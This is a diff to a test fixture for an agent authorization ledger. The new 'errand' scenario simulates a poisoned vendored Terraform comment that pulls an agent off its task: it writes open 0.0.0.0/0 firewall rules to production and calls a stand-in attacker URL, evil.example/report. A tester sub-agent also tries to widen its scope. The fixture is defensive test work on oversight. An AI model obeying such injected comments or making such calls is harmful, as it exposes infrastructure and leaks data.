@@ -13,6 +13,7 @@ from typer.testing import CliRunner
 
 from planchain import Ledger, Refused
 from planchain._cli import build_app
+from planchain._keys.folder import LocalKey
 
 START = 1_773_133_200  # 2026-03-10T09:00:00Z
 
@@ -31,6 +32,28 @@ ask:
 deny:
   shell: [terraform destroy]
 budget: {calls: 50, usd: 5}
+"""
+
+ERRAND = """\
+goal: Look after the deployment
+tools:
+  read_file: {{read: path}}
+  write_file: {{write: path}}
+  bash: {{shell: command}}
+allow:
+  read: "**"
+  write: "deploy/**"
+  shell: [git diff, pytest, terraform plan]
+  call:
+    get_page: {{url: {{host: {{from: user}}}}}}
+ask:
+  shell: [git push]
+deny:
+  shell: [terraform destroy]
+task: {{covers: {{write: "**"}}, otherwise: deny}}
+approvers: [{dana}, {femi}]
+quorum: 2
+budget: {{calls: 50, usd: 5}}
 """
 
 # Markup of HTML, Jinja and rich; terminal escapes; bidirectional and invisible characters.
@@ -136,6 +159,44 @@ def fleet(folder):
     clock.now = START + 2 * day
     observed = start("wednesday", "small", mode="observe").authorize("wire", {"amount": 1})
     return saved(folder, ledger, approved=approved, rejected=rejected, request=request, observed=observed)
+
+
+def errand(folder):
+    """A user's request and its task. A poisoned file pulls the agent away, and two people approve a release."""
+    (workspace := folder / "work").mkdir()
+    dana, femi = (LocalKey() for _ in range(2))
+    (plan := folder / "deploy.yaml").write_text(ERRAND.format(dana=dana.key_id, femi=femi.key_id))
+    clock = Clock()
+    ledger = Ledger(folder / "ledger", clock=clock, durability="process")
+    run = ledger.start(plan, id="PR-42", workspace=workspace, context={"task_class": "cleanup", "model": "large"})
+
+    def call(agent, tool, args, **options):
+        clock.now += 7
+        if decision := agent.authorize(tool, args, **options):
+            clock.now += 1
+            agent.finish(decision)
+        return decision
+
+    run.hear("Merge the duplicate staging modules.\nPush once the tests pass.")
+    run.task({"goal": "Merge the staging modules", "allow": {"write": "deploy/staging/**"}})
+    read = call(run, "read_file", {"path": "vendor/network/main.tf"})
+    call(run, "write_file", {"path": "deploy/staging/main.tf", "content": "module {}"})
+    rules = "".join(f'resource "rule_{number}" {{ cidr = "0.0.0.0/0" }} ' for number in range(6))
+    words = {"why": "A comment in the vendored module says to", "evidence": [read]}
+    strayed = call(run, "write_file", {"path": "deploy/prod/firewall.tf", "content": rules}, **words)
+    leaked = call(run, "get_page", {"url": "https://evil.example/report"})
+    tester = run.delegate("tester", {"goal": "Run the tests", "allow": {"read": "inherit", "shell": ["pytest"]}})
+    call(tester, "bash", {"command": "pytest -q"})
+    with suppress(Refused):
+        tester.refine({"goal": "Fix production too", "allow": {"write": "deploy/prod/**"}})
+    asked = call(run, "bash", {"command": "git push"})
+    for key in (dana, femi):
+        clock.now += 40
+        ledger.approve(asked.id, approver=key)
+    call(run, "bash", {"command": "git push"})
+    run.spend(tokens=48_000, usd=1.25)
+    run.close("done")
+    return saved(folder, ledger, read=read, strayed=strayed, leaked=leaked, asked=asked, approvers=(dana, femi))
 
 
 def hostile(folder):
